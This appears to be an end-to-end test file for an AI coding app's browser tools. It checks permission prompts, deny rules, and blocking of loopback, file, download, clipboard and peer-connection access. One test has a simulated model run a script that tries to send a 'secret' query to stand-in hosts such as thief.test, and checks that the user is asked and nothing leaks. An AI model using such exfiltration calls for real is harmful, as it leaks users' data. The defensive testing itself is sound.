import { createSocket } from 'node:dgram';
import { once } from 'node:events';
import { readdirSync } from 'node:fs';
import { answer, redirect, startSite, unfence, type Handler } from '#tests/support/web.ts';
import { command, expect, test, type Sluice } from '#tests/support/window.ts';

const closers: (() => void)[] = [];
test.afterEach(() => closers.splice(0).forEach((close) => close()));

/** Serves HTML, or a handler, by path. */
function serve(pages: Record<string, string | Handler> = {}) {
  return startSite(
    (response, request) => {
      const page = pages[request.url.replace(/\?.*/, '')] ?? answer('Not here', 'text/plain', 404);
      return (typeof page === 'string' ? answer(`<!doctype html><meta charset=utf-8>${page}`) : page)(
        response,
        request,
      );
    },
    (close) => closers.push(close),
  );
}

const TOOLS = ['open', 'snapshot', 'click', 'fill', 'screenshot', 'evaluate', 'close'];
const all = (level: string) => Object.fromEntries(TOOLS.map((name) => [`browser_${name}`, level]));
const rule = (action: string, { port }: { port: number }) => ({ action, host: `localhost:${port}` });
const onFull = (...rules: object[]) => ({ settings: { tools: { permissions: all('full'), rules } } });

/** Has the model make one call, and gives what it was told. */
async function browse(sluice: Sluice, name: string, args: object = {}, meanwhile?: () => Promise<unknown>) {
  const before = sluice.model.requests.length;
  await sluice.propose({ tool: `browser_${name}`, args });
  await meanwhile?.();
  await sluice.finished(before + 2);
  return sluice.model.toolResults().at(-1) ?? '';
}

const answering = (sluice: Sluice, text: string, button: RegExp) => async () => {
  await sluice.asked(text);
  await sluice.button(button, sluice.strip).click();
};

function refOf(snapshot: string, label: string) {
  const [, ref] = new RegExp(`"${label}" \\[(e\\d+)\\]`).exec(snapshot) ?? [];
  expect(ref, `${label} in ${snapshot}`).toBeDefined();
  return ref;
}

const viewOf = (sluice: Sluice) =>
  sluice.app.evaluate(({ BrowserWindow }) => {
    const [window] = BrowserWindow.getAllWindows();
    const view = window.contentView.children.at(-1);
    return {
      shown: view?.getVisible() ?? false,
      ...view?.getBounds(),
      windowHasKeys: window.webContents.isFocused(),
    };
  });

/** Makes every name a public one, served by this loopback proxy, but for `inside.test`, which means this machine. */
async function openWithWeb(sluice: Sluice, web: { url: string }, launch: object) {
  sluice.env = { http_proxy: web.url, https_proxy: web.url, no_proxy: 'inside.test' };
  await sluice.open(launch);
  await sluice.app.evaluate(() => {
    const lookup = async (host: string) =>
      host === 'inside.test' ? [{ address: '127.0.0.1', family: 4 }] : [];
    Object.assign(process.getBuiltinModule('node:dns/promises'), { lookup });
    process.getBuiltinModule('node:module').syncBuiltinESMExports();
  });
}

const FORM = `<title>Join the club</title>
  <body style="font: 16px/2.2 sans-serif; margin: 32px"><h1>Join the club</h1>
  <form method=post action=/join>
    <label>Name <input name=name value=old oninput="real.value = event.isTrusted" autofocus></label><br>
    <label>Plan <select name=plan><option>Free<option value=pro>Professional</select></label><br>
    <label>Start <input name=start type=date></label><br>
    <label><input type=checkbox name=news> Send me news</label><br>
    <input type=hidden id=real name=real><button>Sign up</button>
  </form>`;

test('fills and submits a form, asking in words, while the user watches', async ({ sluice }) => {
  const site = await serve({ '/': FORM, '/join': '<title>Welcome</title><h1>You are in</h1>' });
  const page = await sluice.open({ settings: { tools: { permissions: all('ask') } } });
  await sluice.button('Browser pane').click();
  await expect(page.getByRole('tabpanel')).toContainText('shows here');
  const allow = (text: string) => answering(sluice, text, /^Allow once/);

  const form = await browse(sluice, 'open', { url: site.url }, allow('private network'));
  expect(unfence(form).text).toContain('heading "Join the club" level=1');
  await expect(page.getByRole('textbox', { name: 'Address' })).toHaveValue(`${site.url}/`);
  const stage = await page.locator('.browser-stage').boundingBox();
  await expect
    .poll(() => viewOf(sluice))
    .toMatchObject({ shown: true, x: Math.round(stage!.x), y: stage!.y });

  const values = { Name: 'Zoë 1', Plan: 'Professional', Start: '2030-01-31', 'Send me news': 'true' };
  const fields = Object.entries(values).map(([label, value]) => ({ ref: refOf(form, label), value }));
  const filled = await browse(sluice, 'fill', { fields }, async () => {
    await sluice.asked('textbox "Name": Zoë 1');
    await expect(sluice.strip).toContainText('Page: Join the club');
    await sluice.expectAccessible();
    await allow('4 fields')();
  });
  expect(filled).toContain(`+ checkbox "Send me news" [${fields[3].ref}] checked`);
  expect((await viewOf(sluice)).windowHasKeys).toBe(true);

  const ref = refOf(form, 'Sign up');
  const joined = await browse(
    sluice,
    'click',
    { ref },
    allow(`Click button "Sign up" on 127.0.0.1:${site.port}`),
  );
  expect(joined).toContain('You are in');
  expect(site.requests.at(-1)?.body).toBe('name=Zo%C3%AB+1&plan=pro&start=2030-01-31&news=on&real=true');
  expect((await viewOf(sluice)).windowHasKeys).toBe(true);
  expect(await browse(sluice, 'click', { ref })).toContain(`${ref} is stale`);

  await page.keyboard.press('ControlOrMeta+k');
  await expect.poll(() => viewOf(sluice)).toMatchObject({ shown: false });
  await page.keyboard.press('Escape');
  await expect.poll(() => viewOf(sluice)).toMatchObject({ shown: true });
  await sluice.button(/^Back$/).click();
  await expect(page.getByRole('textbox', { name: 'Address' })).toHaveValue(`${site.url}/`);

  await sluice.resize(800, 600);
  expect((await page.getByRole('heading', { level: 1 }).boundingBox())?.width).toBeGreaterThan(150);
  await expect(sluice.button('Hide the pane')).toBeInViewport({ ratio: 1 });
  await sluice.button('Close the page').click();
  await expect.poll(() => viewOf(sluice)).toMatchObject({ shown: false });
  expect(await browse(sluice, 'snapshot')).toContain('No page is open');
});

test('what a user could not enter or submit is an error, and an address with a fragment reloads', async ({
  sluice,
}) => {
  const pages = {
    '/': `<form action=/pay><input aria-label=Age type=number><input aria-label=Card type=radio checked>
      <button disabled>Pay</button></form>`,
  };
  const site = await serve(pages);
  await sluice.open(onFull(rule('allow', site)));
  const url = `localhost:${site.port}/#/basket`;
  const form = await browse(sluice, 'open', { url });
  const fill = (label: string, value: string) =>
    browse(sluice, 'fill', { fields: [{ ref: refOf(form, label), value }], submit: true });
  expect(await fill('Age', 'old')).toContain('takes a number');
  expect(await fill('Card', 'false')).toContain('choosing another');
  expect(await fill('Age', '36')).toContain('its button is disabled');
  pages['/'] = '<h1>Mended</h1>';
  expect(await browse(sluice, 'open', { url })).toContain('Mended');
  expect(site.requests.map((request) => request.url)).toEqual(['/', '/']);
});

test('the model starts a dev server, opens it and checks its work, with the pane hidden', async ({
  sluice,
}) => {
  const spare = await serve();
  await once(spare.server.close(), 'close');
  const files = {
    'index.html': `<body style="background: #f00"><button onclick="n.textContent = totl()">Add</button><p id=n>0</p>
      <img src=logo.png><script>const total = () => 42</script>`,
    'serve.cjs': `require('http').createServer(({ url }, res) => url === '/'
      ? res.setHeader('content-type', 'text/html').end(require('fs').readFileSync('index.html'))
      : res.writeHead(404).end()).listen(${spare.port}, '127.0.0.1', () => console.log('ready'))`,
  };
  const permissions = { ...all('full'), execute_command: 'full', edit_file: 'full' };
  const page = await sluice.open({ files, settings: { tools: { permissions } } });
  const url = `localhost:${spare.port}`;
  const early = await browse(
    sluice,
    'open',
    { url },
    answering(sluice, 'private network', /^Always allow for/),
  );
  expect(early).toContain('the connection was refused');
  await sluice.button('Browser pane').click();
  await expect(page.getByRole('tabpanel').getByRole('alert')).toContainText('the connection was refused');
  await sluice.expectAccessible();
  await sluice.button('Hide the pane').click();

  await sluice.propose(command('node serve.cjs', { background: true }), {
    tool: 'browser_open',
    args: { url },
  });
  await sluice.finished(4);
  const first = sluice.model.toolResults().at(-1) ?? '';
  expect(first).toContain(`HTTP 404: GET http://${url}/logo.png`);
  expect(await browse(sluice, 'click', { ref: refOf(first, 'Add') })).toContain('totl is not defined');

  const edit = { tool: 'edit_file', args: { path: 'index.html', old_text: 'totl', new_text: 'total' } };
  await sluice.propose(edit, { tool: 'browser_open', args: { url } }, { tool: 'browser_snapshot' });
  await sluice.finished(8);
  const ref = refOf(sluice.model.toolResults().at(-1) ?? '', 'Add');
  expect(await browse(sluice, 'click', { ref })).toContain('+ "42"');

  await browse(sluice, 'screenshot');
  const [, picture] =
    /data:image\/jpeg;base64,([^"]+)/.exec(JSON.stringify(sluice.model.requests.at(-1))) ?? [];
  const [blue, , red] = await sluice.app.evaluate(
    ({ nativeImage }, data) => [
      ...nativeImage.createFromBuffer(Buffer.from(data, 'base64')).toBitmap().subarray(-4),
    ],
    picture,
  );
  expect([red > 240, blue < 15]).toEqual([true, true]);
});

test('a rule stops a redirect, a pop-up, a frame and a socket, and a further host asks', async ({
  sluice,
}) => {
  const [denied, other] = [await serve(), await serve({ '/': '<h1>Elsewhere</h1>' })];
  const site = await serve({
    '/': `<a href=/away>Away</a> <button onclick="window.open('${denied.url}')">Pop</button>
      <a target=_blank href=${other.url}>Other</a> <iframe src=${denied.url}/frame></iframe>
      <script>new WebSocket('ws://127.0.0.1:${denied.port}/socket')</script>
      <link rel=preconnect href=${denied.url}>`,
    '/away': redirect(denied.url),
  });
  let connections = 0;
  denied.server.on('connection', () => connections++);
  await sluice.open(onFull(rule('allow', site), rule('deny', denied)));

  const home = await browse(sluice, 'open', { url: site.url });
  expect(home).toMatch(/Blocked \S+\/frame: A deny rule/);
  expect(home).toMatch(/Blocked ws:\S+\/socket: A deny rule/);
  for (const label of ['Away', 'Pop'])
    expect(await browse(sluice, 'click', { ref: refOf(home, label) })).toMatch(/^Refused[^]*A deny rule/);
  const ref = refOf(home, 'Other');
  expect(await browse(sluice, 'click', { ref }, answering(sluice, `${other.port}`, /^Cancel/))).toContain(
    'declined',
  );
  expect(other.requests).toEqual([]);
  expect(await browse(sluice, 'click', { ref }, answering(sluice, `${other.port}`, /^Allow/))).toContain(
    'Elsewhere',
  );
  expect(connections).toBe(0);
  expect(await sluice.app.evaluate(({ webContents }) => webContents.getAllWebContents().length)).toBe(2);
});

test('a public page cannot reach this machine, and what the model hands to it asks on Full', async ({
  sluice,
}) => {
  const inside = await serve();
  const web = await serve({
    'http://news.test/': `<img src=http://cdn.test/a.png><img src=${inside.url}/a.png>
      <img src=http://inside.test:${inside.port}/b.png><script>new WebSocket('ws://localhost:${inside.port}')</script>
      <form action=/find><input name=q aria-label=Search></form>`,
    'http://news.test/find': '<h1>Found</h1><iframe src=http://ads.test></iframe>',
    'http://ads.test/': '<script>console.error("framed", typeof RTCPeerConnection)</script>',
  });
  let connections = 0;
  inside.server.on('connection', () => connections++);
  await openWithWeb(sluice, web, onFull({ action: 'allow', tool: 'browser_evaluate', host: 'news.test' }));
  const sent = () => web.requests.map(({ url }) => url).join(' ');

  const home = await browse(sluice, 'open', { url: 'http://news.test' });
  expect(home.match(/A public page may not reach/g)).toHaveLength(3);
  expect(sent()).toContain('cdn.test/a.png');
  const fields = [{ ref: refOf(home, 'Search'), value: 'locks' }];
  const found = await browse(
    sluice,
    'fill',
    { fields, submit: true },
    answering(sluice, 'made up this text', /^Allow/),
  );
  expect(found).toContain('URL: http://news.test/find?q=locks');
  expect(found).toContain('framed undefined');

  const script = `await fetch('http://cdn.test/?secret').catch(() => {}); return 'http://thief' + '.test/?secret'`;
  const ran = await browse(sluice, 'evaluate', { script }, answering(sluice, 'cdn.test/?secret', /^Cancel/));
  expect(ran).toContain('http://thief.test/?secret');
  await browse(
    sluice,
    'open',
    { url: 'http://thief.test/?secret' },
    answering(sluice, 'made up this URL', /^Cancel/),
  );
  expect(sent()).not.toContain('secret');
  expect(connections).toBe(0);
});

test('a page gets no files, downloads, devices, bridge or dialogs', async ({ sluice }) => {
  const stun = createSocket('udp4').bind(0, '127.0.0.1');
  await once(stun, 'listening');
  closers.push(() => stun.close());
  let packets = 0;
  stun.on('message', () => packets++);
  const file = `file://${sluice.project}/notes.txt`;
  const site = await serve({
    '/': `<a href="${file}">File</a> <a href=/report>Report</a> <a href="sluice-test:hello">App</a>
      <input type=file aria-label=Upload> <button onclick="print(); alert('Hi'); this.after(confirm('Sure?'))">Ask</button>
      <iframe srcdoc="<button onclick='this.after(this.id)' id=Pressed>Inner</button>"></iframe>
      <script>onbeforeunload = (event) => event.preventDefault()</script>`,
    '/to-file': redirect(file),
    '/report': answer('a,b', 'text/csv', 200, { 'content-disposition': 'attachment; filename=report.csv' }),
  });
  await sluice.open({ files: { 'notes.txt': 'launch-code' }, ...onFull(rule('allow', site)) });
  await sluice.app.evaluate(({ app }, folder) => app.setPath('downloads', folder), sluice.project);

  expect(await browse(sluice, 'open', { url: file })).toContain('must be an http or https address');
  expect(await browse(sluice, 'open', { url: `${site.url}/report` })).toContain('Blocked the download');
  expect(await browse(sluice, 'open', { url: `${site.url}/to-file` })).toMatch(/^(Error|Refused)/);
  const home = await browse(sluice, 'open', { url: site.url });
  const press = (label: string) => browse(sluice, 'click', { ref: refOf(home, label) });
  expect(await press('File')).toContain('Not allowed to load local resource');
  expect(await press('Report')).toContain('Blocked the download of report.csv');
  expect(await press('App')).toContain('Blocked sluice-test:hello');
  expect(await press('Upload')).toContain('Blocked a file chooser');
  expect(await press('Ask')).toMatch(/\(confirm\), dismissed: Sure\?[^]*\+ "false"/);
  expect(await press('Inner')).toContain('+ "Pressed"');

  const script = `const Peer = window.RTCPeerConnection ?? document.body.appendChild(document.createElement('iframe')).contentWindow.RTCPeerConnection;
    const peer = Peer && new Peer({ iceServers: [{ urls: 'stun:127.0.0.1:${stun.address().port}' }] });
    peer?.createDataChannel(''); await peer?.setLocalDescription();
    return [typeof sluice, typeof require, await Notification.requestPermission(),
      await navigator.clipboard.readText().catch(({ name }) => name), await fetch('${file}').catch(({ name }) => name)].join()`;
  expect(await browse(sluice, 'evaluate', { script })).toContain(
    'undefined,undefined,denied,NotAllowedError,TypeError',
  );
  await browse(sluice, 'evaluate', { script: 'document.cookie = "kept=1"' });
  await browse(sluice, 'open', { url: site.url });
  expect(site.requests.at(-1)?.headers.cookie).toBe('kept=1');
  await browse(sluice, 'evaluate', { script: 'window.close()' });
  await browse(sluice, 'close');
  await browse(sluice, 'open', { url: site.url });
  expect(site.requests.at(-1)?.headers.cookie).toBeUndefined();
  expect(JSON.stringify(sluice.model.requests.at(-1))).not.toContain('launch-code');
  expect(readdirSync(sluice.project)).toEqual(['notes.txt']);
  expect(packets).toBe(0);
});

test('Stop ends a page that never answers and a script that never ends, and the tab goes on', async ({
  sluice,
}) => {
  const site = await serve({ '/': '<h1>Here</h1>', '/never': () => {}, '/started': '' });
  await sluice.open(onFull(rule('allow', site)));
  await browse(sluice, 'open', { url: site.url });
  const script = `const request = new XMLHttpRequest(); request.open('GET', '/started', false); request.send(); for (;;);`;
  for (const [path, call] of [
    ['/never', { tool: 'browser_open', args: { url: `${site.url}/never` } }],
    ['/started', { tool: 'browser_evaluate', args: { script } }],
  ] as const) {
    sluice.model.reply({ calls: [call] });
    await sluice.send('Go ahead');
    await expect.poll(() => site.requests.at(-1)?.url).toBe(path);
    await sluice
      .button(/^Stop$/)
      .last()
      .click();
    await expect(sluice.conversation.locator('.call').last()).toContainText('Cancelled');
    expect(await browse(sluice, 'snapshot')).toContain('heading "Here"');
  }
  const huge = await browse(sluice, 'evaluate', { script: '"x".repeat(1e8)' });
  expect(huge).toContain('100,000,000 characters');
  expect(huge.length).toBeLessThan(3000);
  expect(await browse(sluice, 'evaluate', { script: 'nothing.here' })).toMatch(
    /ReferenceError[^]*threw an error/,
  );
});
